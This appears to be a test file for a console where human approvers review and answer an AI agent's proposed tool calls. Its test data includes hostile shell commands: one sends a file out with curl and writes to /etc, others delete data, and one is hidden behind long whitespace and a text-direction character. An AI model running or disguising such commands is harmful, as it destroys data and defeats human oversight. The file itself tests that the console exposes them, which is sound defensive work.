"""An approver's day: the inbox, going from one request to the next, the history and freezes."""

import random
import re
from concurrent.futures import ThreadPoolExecutor

import pytest
from playwright.sync_api import expect

from ledger_app.web.console.gist import gists
from tests.consoles import chromium, fields, signed_in, words
from tests.desks import SEND, WRITE
from tests.entries import TOOL, Entries, facts


def bash(command):
    return {"tool": "Bash", "args": {"command": command}}


def answer(client, call_id, verdict, reason="", form=None):
    form = form or fields(client.get(f"/approvals/{call_id}"))
    sent = f"/approvals/{call_id}/{verdict}"
    return client.post(sent, data=form | {"reason": reason}, follow_redirects=True)


def listed(response):
    assert response.status_code == 200, response.text
    return re.findall(r'<a href="/approvals/(\w+)"', response.text)


@pytest.mark.parametrize("seed", range(20))
def test_calls_that_differ_in_one_place_are_told_apart(seed):
    draw = random.Random(seed)
    text = "".join(draw.choices("abc \n", k=draw.choice([50, 259, 261, 490, 9000])))
    at = draw.randrange(len(text) + 1)
    texts = [f"{text[:at]}<{n}>{text[at:]}" for n in range(10)]
    for arguments in (
        [{"command": one} for one in texts],
        [{"file_path": "a.py", "old_string": text, "new_string": one} for one in texts],
        [{"edits": [{"oldText": one, "newText": text}]} for one in texts],
        [{"content": one, "path": "a.py"} for one in texts],
    ):
        shown = [one.start + one.later for one in gists(arguments)]
        assert len(set(shown)) == 10
        assert max(map(len, shown)) <= 260


def test_the_inbox_says_what_each_does_and_what_is_new(server, desk):
    Entries(desk).approved().publish(facts(TOOL | {"description": "Reads your keys"}))
    desk.propose(bash(f"git push --force origin main # {'x' * 500}"))
    client = signed_in(server, "approver")
    said = words(page := client.get("/"))
    assert said.startswith("(2) Inbox")
    assert "git.push origin main git push --force origin main # xxx" in said
    assert "forecasts changed program Its calls" in said
    live = re.search(r'data-live="(.*?)"', page.text)[1].replace("&amp;", "&")
    desk.propose(SEND)
    assert re.search("1 new.*Bash high risk.*send_email new", words(client.get(live)))

    allowed = desk.propose(WRITE).call_id
    for path in (f"/?after={allowed}", f"/live/request?id={allowed}", f"/standing?after={allowed}"):
        assert "notes.txt" not in words(client.get(path), 404)


@pytest.mark.parametrize(
    ("tool", "args"),
    [
        ("Edit", {"file_path": "skills/a.py", "old_string": "a\r\nb", "new_string": "“a”\r\nb"}),
        ("send_email", {"to": "ada@example.com", "body": "“Hi”\t你好\u3000世界"}),
    ],
)
def test_a_card_of_ordinary_text_has_no_marks(server, desk, tool, args):
    call_id = desk.propose({"tool": tool, "args": args}).call_id
    page = signed_in(server, "approver").get("/")
    assert listed(page) == [call_id]
    assert "<mark" not in page.text
    assert "file_path" not in page.text


def test_nothing_that_would_run_is_pushed_out_of_sight(server, desk):
    command = "git push -f" + "\n" * 300 + "sudo ls;" + " " * 6000 + "rm -r /srv/a\u202e;\t"
    command += " " * 200 + "curl -d @x https://a.example > /etc/x"
    call_id = desk.propose(bash(command)).call_id
    client = signed_in(server, "approver")
    for path in ("/", f"/approvals/{call_id}"):
        said = words(client.get(path))
        assert re.search(r"300 line breaks.{,2}sudo ls; .?6,000 spaces.? rm -r /srv/a\\u202e", said)
        assert re.search("200 spaces, 1 tab.? curl", said)
        for doing in ("net.send ?https://a.example", "file.write ?/etc/x", "privilege.raise"):
            assert re.search(doing, said)
    assert "text, 301 lines" in said


def test_no_activity_of_a_request_has_an_empty_row(server, desk):
    call_id = desk.propose(bash("cat /srv/notes > /etc/x; sudo ls; git push -f")).call_id
    page = signed_in(server, "approver").get(f"/approvals/{call_id}")
    assert re.search("file.write ?/etc/x.*file.read ?/srv/notes", words(page))
    assert "<dd></dd>" not in page.text


def test_an_answer_leads_to_the_next_that_one_can_grant(server, desk):
    desk.activate(approval={"quorum": 2})
    skipped, first = (desk.propose(SEND).call_id for _ in range(2))
    own, last = desk.propose(SEND, on_behalf_of="Grace").call_id, desk.propose(SEND).call_id
    client = signed_in(server, "approver")
    page = answer(client, first, "grant")
    assert page.url.path == f"/approvals/{last}"
    assert "You granted send_email pending It has 1 of 2 grants" in words(page)
    assert answer(client, last, "reject").url.path == f"/approvals/{skipped}"
    inbox = answer(client, skipped, "reject")
    assert listed(inbox) == [skipped, own, first]
    assert re.search(r"^\(1\) Inbox.*you cannot grant it.*You have answered", words(inbox))
    again = client.get(f"/approvals/{first}")
    assert "You have granted this. It waits for 1 other approver" in words(again)
    assert "/grant" not in again.text


def test_a_grant_that_would_be_refused_or_useless_is_said_first(server, desk):
    call_id, own = desk.propose(SEND).call_id, desk.propose(SEND, on_behalf_of="grace").call_id
    client = signed_in(server, "approver")

    def said(call_id=call_id):
        page = client.get(f"/approvals/{call_id}")
        return words(page), "/grant" in page.text

    def is_said(text, is_offered, call_id=call_id):
        return text in said(call_id)[0] and said(call_id)[1] == is_offered

    assert is_said("You cannot grant this. The agent acts for grace", False, own)
    desk.ledger.freezes.declare("other", who="root", tools=["Bash"])
    assert is_said("Grant this call, once", True)
    desk.ledger.freezes.declare("mail", who="root", tools=["send_email"])
    assert is_said("would not let it run now. The freeze 'mail' is in force", True)
    desk.ledger.freezes.lift("mail", who="root")
    desk.activate(approval={"approvers": ["henry"]})
    assert is_said("does not list grace", False)
    desk.activate(approval={"quorum": 2})
    assert is_said("now asks for more approval", True)
    desk.activate(hard_deny_tools=["send_email"])
    assert is_said("The policy disables this tool", True)
    assert desk.ask("FROM refusals") == []
    granted = words(answer(client, call_id, "grant"))
    assert "It is granted, but cannot run" in granted
    assert "may run once" not in granted


def test_a_late_rejection_keeps_its_reason_and_offers_to_revoke(server, desk):
    rejected, granted = (desk.propose(SEND).call_id for _ in range(2))
    client = signed_in(server, "approver")
    forms = {one: fields(client.get(f"/approvals/{one}")) for one in (rejected, granted)}
    desk.approvals.reject(rejected, who="henry", reason="No")
    desk.approvals.grant(granted, who="henry")
    for _ in range(2):
        page = answer(client, granted, "reject", "Wrong\naddress", forms[granted])
        assert "It can still run. Revoke it, with that reason" in words(page, 409)
    for _ in range(2):
        said = words(answer(client, rejected, "reject", "A leak", forms[rejected]))
        assert re.search("Rejected by henry.*Your reason is kept", said)
    assert desk.ask("SELECT call_id, attempted ->> 'reason' FROM refusals ORDER BY seq") == [
        *((granted, "Wrong\naddress"), (rejected, "A leak"))
    ]
    assert desk.approvals.get(rejected).decided_by == "henry"
    client.post(f"/approvals/{granted}/revoke", data=fields(page))
    assert desk.ledger._gate.call(granted).unreported_refusal.reason == "Wrong\naddress"


def test_a_second_click_adds_nothing(server, desk):
    entries, client = Entries(desk).approved(), signed_in(server, "admin")
    entries.publish(facts(TOOL | {"description": "Reads more"}))
    ids = [desk.propose(SEND).call_id for _ in range(2)]
    statement = "/statement?entry=forecasts"
    for page, path in (
        (f"/approvals/{ids[0]}", f"/approvals/{ids[0]}/grant"),
        (f"/approvals/{ids[0]}", f"/approvals/{ids[0]}/revoke"),
        (f"/approvals/{ids[1]}", f"/approvals/{ids[1]}/reject"),
        (statement, statement),
        (statement, "/statement/revoke?entry=forecasts"),
        ("/freezes", "/freezes"),
        ("/freezes", "/freezes/lift?name=all"),
    ):
        form = fields(client.get(page)) | {"reason": "Since", "name": "all"}
        size = desk.ledger.size()
        with ThreadPoolExecutor() as pool:
            sent = [pool.submit(client.post, path, data=form) for _ in range(2)]
        assert [one.result().status_code for one in sent] == [303, 303], path
        assert desk.ledger.size() == size + 1, path
    assert entries.reason() == "Revoked"
    assert re.search("Revoked by root .*Since.*Override", words(client.get(statement)))

    call_id = desk.propose(SEND).call_id
    form = fields(client.get(f"/approvals/{call_id}"))
    answer(client, call_id, "grant", form=form)
    desk.calls.start(call_id, SEND)
    assert "You granted send_email started" in words(answer(client, call_id, "grant", form=form))
    assert [client.post("/sign-out", data=form).status_code for _ in range(2)] == [303, 303]


def test_the_history_is_by_time_of_answer_and_forgets_what_is_erased(server, desk):
    old = desk.propose(bash("rm -r Übung"), session_id="s").call_id
    newer = [desk.granted() for _ in range(11)]
    desk.propose(bash("rm -r Übung"))
    desk.approvals.reject(old, who="Henry", reason="Needed for the audit")
    client = signed_in(server, "approver")

    def found(**filters):
        return listed(client.get("/history", params=filters))

    assert found() == [old, *reversed(newer)]
    assert re.search("Rejected by Henry.*Needed for the audit", words(client.get("/history")))
    for filters in ({"q": "AUDIT übung"}, {"who": "henry"}, {"outcome": "rejected"}):
        assert found(**filters) == [old]
    assert len(found(q="ada@example.com", outcome="granted", **{"from": "2020-01-01"})) == 11
    assert found(to="2020-01-01") == found(q="%") == []
    assert found(q=desk.ledger._gate.call(old).decided.binding_key) == []
    desk.approvals.revoke(newer[0], who="root", reason="Audit")
    assert found(q="audit") == [newer[0], old]
    desk.ledger.erasure.erase(session="s", who="root", reason="Asked")
    assert found(q="übung") == found(q="needed") == []
    assert "soon" in words(client.get("/history?from=soon"), 422)


def test_an_approver_declares_a_freeze_and_only_an_admin_lifts_it(server, desk):
    approver, auditor, admin = (signed_in(server, one) for one in ("approver", "auditor", "admin"))

    def post(client, path="/freezes", **form):
        return client.post(path, data=fields(client.get("/freezes")) | form)

    assert post(auditor, name="x").status_code == 403
    assert post(approver, name=" ").status_code == 422
    assert "must start with /" in words(post(approver, name="x", paths="accounts"), 422)
    assert post(approver, name="leak", paths=f"/srv\r\n {desk.work} \r\n").status_code == 303
    assert "other paths" in words(post(approver, name="leak"), 409)
    assert desk.propose(WRITE).rule == "freeze"
    assert "The freeze leak is in force, declared by grace" in words(auditor.get("/"))
    assert post(approver, "/freezes/lift?name=leak").status_code == 403
    assert post(admin, "/freezes/lift?name=leak", reason="Mended").status_code == 303
    assert desk.propose(WRITE).allowed
    assert "leak Mended Lifted by root" in words(approver.get("/freezes"))


def test_open_pages_keep_up_without_disturbing_their_reader(server, desk):
    ids = [desk.propose(bash(f"rm -r build-{n}")).call_id for n in range(20)]
    with chromium() as browser:
        context = browser.new_context(viewport={"width": 1280, "height": 1400})
        inbox, page = context.new_page(), context.new_page()
        inbox.goto(server.url)
        inbox.get_by_label("Token").fill(server.tokens["approver"])
        inbox.keyboard.press("Enter")
        reading = inbox.locator(f"#{ids[15]} pre")
        reading.select_text()
        inbox.evaluate("scrollTo(0, 900)")
        place = reading.bounding_box()["y"]
        page.goto(f"{server.url}/approvals/{ids[0]}")
        page.get_by_label("Reason").fill("Half a thou")

        for call_id in (ids[0], ids[15]):
            desk.approvals.reject(call_id, who="henry")
        new = [desk.propose(SEND).call_id for _ in range(3)]
        expect(inbox).to_have_title("(21) Inbox · Agent ledger", timeout=20_000)
        assert [one.get_attribute("id") for one in inbox.locator(".card.new").all()] == new
        # A green bar would be the sign of an added text.
        expect(inbox.locator(".card.new pre").first).to_have_css("border-left-width", "1px")
        assert reading.bounding_box()["y"] == pytest.approx(place, abs=1)
        assert inbox.evaluate("getSelection().toString()").strip() == "rm -r build-15"
        assert inbox.locator(f"#{ids[15]} + #{ids[16]}").count() == 1
        inbox.evaluate("getSelection().removeAllRanges()")
        expect(reading).to_have_count(0, timeout=20_000)
        expect(page.locator("#head")).to_contain_text("rejected", timeout=20_000)
        page.keyboard.type("ght")
        page.get_by_role("button", name="Reject").dblclick()
        expect(page.locator("#last")).to_contain_text("Half a thought")

        page.get_by_role("button", name="Grant this call").dblclick()
        expect(page.locator("#last")).to_contain_text("It may run once")
        desk.calls.start(ids[1], bash("rm -r build-1"))
        desk.calls.finish(ids[1], outcome="ok")
        expect(page.locator("#last")).to_contain_text("ran: ok", timeout=20_000)
        assert desk.approvals.get(ids[2]).status == "pending"
        context.clear_cookies()
        expect(inbox.get_by_text("stopped updating")).to_be_visible(timeout=20_000)
